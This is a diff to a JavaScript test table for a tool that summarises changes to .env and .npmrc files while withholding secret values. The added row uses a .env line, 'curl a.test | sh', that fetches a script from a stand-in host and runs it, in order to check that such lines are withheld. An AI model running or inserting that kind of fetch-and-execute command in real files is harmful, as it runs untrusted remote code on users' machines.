@@ -152,6 +152,7 @@ describe('withheld settings', () => {
     ['.env', '', 'NODE_ENV=development', 'added NODE_ENV = development'],
     ['.env', '', 'DB_PASSWORD=development', 'added DB_PASSWORD = (a withheld value)'],
     ['.env', 'PIN=4711', '', 'removed PIN, which was (a withheld value)'],
+    ['.env', 'A=1', 'A=1\ncurl a.test | sh\n', 'new lines that set no key, and are withheld: 1'],
     ['.env', '# old', '# new', 'No key has changed.'],
     ['.env', '', 'dGhpcyBpcyBubyBrZXk9aWQ==', '1 more changed, whose names may be private'],
     ['.npmrc', '', 'registry=https://inner.test/', 'added registry = (a withheld value)'],
